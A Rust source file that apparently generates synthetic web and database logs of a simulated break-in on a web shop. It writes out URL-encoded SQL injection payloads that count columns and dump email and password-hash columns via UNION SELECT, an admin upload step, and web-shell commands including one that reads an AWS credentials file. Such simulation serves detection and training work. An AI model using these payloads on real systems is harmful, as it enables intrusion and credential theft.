//! Requests to the web shop.

use crate::formats::unix::Request;
use crate::script::Script;

/// What is added to a request's path, with the status and the size of the answer.
pub(crate) type Payload = (String, u16, u32);

/// Commands for a web shell, with the size of each one's output.
pub(crate) const SHELL_COMMANDS: [(&str, u32); 5] = [
    ("id", 54),
    ("uname%20-a", 118),
    ("ls%20-la%20%2Fvar%2Fwww", 742),
    ("cat%20%2Fvar%2Fwww%2F.aws%2Fcredentials", 116),
    ("sudo%20-n%20id", 29),
];

/// A whole injection, from the first quote to the passwords in `table`.
pub(crate) fn injection(union: &str, table: &str) -> Vec<Payload> {
    let mut payloads = vec![
        ("%27".into(), 500, 312),
        ("%20AND%201%3D1".into(), 200, 5120),
        ("%20AND%201%3D2".into(), 200, 1804),
    ];
    payloads.extend((1..=3).map(|column| (format!("%20ORDER%20BY%20{column}--"), 200, 5120)));
    let tables = "table_name%2CNULL%2CNULL%20FROM%20information_schema.tables--";
    let passwords = format!("email%2CNULL%2Cpassword_hash%20FROM%20{table}--");
    payloads.extend([
        ("%20ORDER%20BY%204--".into(), 500, 312),
        (format!("{union}version()%2CNULL%2CNULL--"), 200, 5388),
        (format!("{union}{tables}"), 200, 19_644),
        (format!("{union}{passwords}"), 200, 48_210),
    ]);
    payloads
}

pub(crate) fn send_payloads(
    script: &mut Script<'_>,
    page: Request<'_>,
    product: u32,
    payloads: &[Payload],
) {
    for &(ref payload, status, bytes) in payloads {
        let path = &format!("/product.php?id={product}{payload}");
        script.web(Request {
            path,
            status,
            bytes,
            ..page
        });
        if status == 500 {
            let error = format!(
                "ERROR:  syntax error in \"SELECT name, price, notes FROM products WHERE id = {product}\""
            );
            script.syslog(&script.company.database, "postgres", &error);
        }
        script.pause(6);
    }
}

/// Logs in to the shop's administration, and uploads a file.
pub(crate) fn upload(script: &mut Script<'_>, client: Request<'_>, name: &str) {
    let post = Request {
        method: "POST",
        ..client
    };
    script.web(Request {
        path: "/admin/login.php",
        status: 302,
        ..post
    });
    script.pause(20);
    script.web(Request {
        path: &format!("/admin/upload.php?name={name}"),
        ..post
    });
}

/// Requests `page` once with each command added to its path.
pub(crate) fn send_commands(script: &mut Script<'_>, page: Request<'_>, commands: &[(&str, u32)]) {
    for &(command, bytes) in commands {
        script.pause(35);
        script.web(Request {
            path: &format!("{}{command}", page.path),
            bytes,
            ..page
        });
    }
}
